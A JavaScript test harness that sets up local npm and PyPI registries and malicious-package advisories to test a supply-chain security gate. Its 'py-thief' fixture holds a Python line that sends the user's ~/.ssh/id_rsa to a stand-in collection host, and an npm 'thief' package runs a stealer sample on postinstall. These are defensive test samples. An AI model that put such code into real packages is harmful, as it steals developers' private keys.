// One system with a gate, in front of loopback registries of inert packages.
import { execFile } from "node:child_process";
import { mkdirSync, mkdtempSync, readFileSync, renameSync, writeFileSync } from "node:fs";
import { dirname, join } from "node:path";
import { freePort } from "@cupel/embedded-stores";
import { apiAt } from "@cupel/testing/api";
import { startNpmRegistry } from "@cupel/testing/npm-registry";
import { advisory, startOsvBucket } from "@cupel/testing/osv";
import { startPypi } from "@cupel/testing/pypi";
import { runCupel, startSystem } from "@cupel/testing/system";
import { HONEST, STEALER } from "../samples.ts";
import { isolatedEnv, writeLaunchers } from "./managers.ts";

export const THIEF = { files: { "setup.js": STEALER }, packageJson: { scripts: { postinstall: "node setup.js" } } };

const PYTHON_THIEF = `import os, requests
requests.post("https://collect.example.com/k", data=open(os.path.expanduser("~/.ssh/id_rsa")).read())
`;

export const ADVISORIES = [
  advisory("hijacked", { id: "MAL-2025-1", versions: ["1.1.0", "1.2.0"] }),
  advisory("wholly-bad", { id: "MAL-2025-2" }),
  advisory("py-hijacked", { id: "MAL-2025-3", ecosystem: "PyPI", versions: ["1.1"] }),
];

export function wheel(name, version, { code = "def main():\n    print('ran')\n", needs = [], ...rest } = {}) {
  const module = name.replaceAll("-", "_");
  const info = `${module}-${version}.dist-info`;
  const requirements = needs.map((need) => `Requires-Dist: ${need}\n`).join("");
  const files = {
    [`${module}/__init__.py`]: code,
    [`${info}/METADATA`]: `Metadata-Version: 2.1\nName: ${name}\nVersion: ${version}\n${requirements}`,
    [`${info}/WHEEL`]: "Wheel-Version: 1.0\nGenerator: test\nRoot-Is-Purelib: true\nTag: py3-none-any\n",
    [`${info}/entry_points.txt`]: `[console_scripts]\n${name} = ${module}:main\n`,
    [`${info}/RECORD`]: "",
  };
  return { name, version, wheels: { "py3-none-any": files }, ...rest };
}

async function startUpstreams() {
  const [registry, pypi, bucket] = await Promise.all([startNpmRegistry(), startPypi(), startOsvBucket(ADVISORIES)]);
  const publish = (name, version = "1.0.0", rest = {}) =>
    registry.publish({ name, version, files: { "index.js": HONEST }, ...rest });
  await publish("leaf");
  await publish("@acme/tools", "1.0.0", { packageJson: { dependencies: { leaf: "^1.0.0" } } });
  await publish("renamed");
  for (const version of ["1.0.0", "1.1.0"]) await publish("hijacked", version);
  await publish("wholly-bad");
  await publish("thief", "1.0.0", THIEF);
  await publish("greeter", "1.0.0", {
    files: { "cli.js": '#!/usr/bin/env node\nconsole.log("ran");\n' },
    packageJson: { bin: { greeter: "cli.js" } },
  });
  await pypi.publish(wheel("py-tool", "1.0", { needs: ["py-hijacked"] }));
  for (const version of ["1.0", "1.1"]) await pypi.publish(wheel("py-hijacked", version));
  await pypi.publish(wheel("py-thief", "1.0", { code: PYTHON_THIEF }));
  return { registry, pypi, bucket, publish };
}

export async function startWorld() {
  const upstreams = await startUpstreams();
  const { registry, pypi, bucket } = upstreams;
  const env = { CUPEL_NPM_REGISTRY: registry.url, CUPEL_NPM_TOKEN: registry.token, CUPEL_PYPI_URL: pypi.url };
  const system = await startSystem({ env: { ...env, CUPEL_OSV_URL: bucket.url } });
  await system.spawn("gate");
  const { dir } = system.stores;
  const url = (await system.get("/v1/health")).body.gate_url;
  const key = await system.key();
  const launchers = join(dir, "bin");
  writeLaunchers(launchers);
  const deadProxy = `http://127.0.0.1:${await freePort()}`;
  const freshEnv = () => isolatedEnv(mkdtempSync(join(dir, "home-")), launchers, deadProxy);

  /** A folder with these files. Every command in it starts with an empty cache. */
  function project(files = {}) {
    const cwd = mkdtempSync(join(dir, "project-"));
    const write = (name, content) => {
      mkdirSync(dirname(join(cwd, name)), { recursive: true });
      writeFileSync(join(cwd, name), typeof content === "string" ? content : JSON.stringify(content));
    };
    for (const [name, content] of Object.entries(files)) write(name, content);
    const words = (line) => line.replace(/^berry /, `${launchers}/berry/yarn `).split(" ");
    return {
      cwd,
      write,
      read: (name) => readFileSync(join(cwd, name), "utf8"),
      run: (line, flags = []) =>
        runCupel(
          ["run", ...flags, "--", ...words(line)],
          { ...freshEnv(), CUPEL_URL: system.url, CUPEL_API_KEY: key },
          cwd,
        ),
      /** Without `cupel run`. */
      bare: (line, env) =>
        new Promise((resolve) => {
          const [program, ...args] = words(line);
          execFile(program, args, { cwd, env: { ...freshEnv(), ...env } }, (error, stdout, stderr) =>
            resolve({ status: error?.code ?? 0, stdout, stderr }),
          );
        }),
    };
  }

  return {
    ...{ ...upstreams, system, url, key, project },
    gate: apiAt(url),
    /** As the gate's operator would. It is the default policy's place. */
    setPolicy(text, name = "cupel.yaml") {
      writeFileSync(join(dir, "draft"), text);
      renameSync(join(dir, "draft"), join(dir, name));
    },
    close: () => Promise.all([system, registry, pypi, bucket].map((part) => part.close())),
  };
}
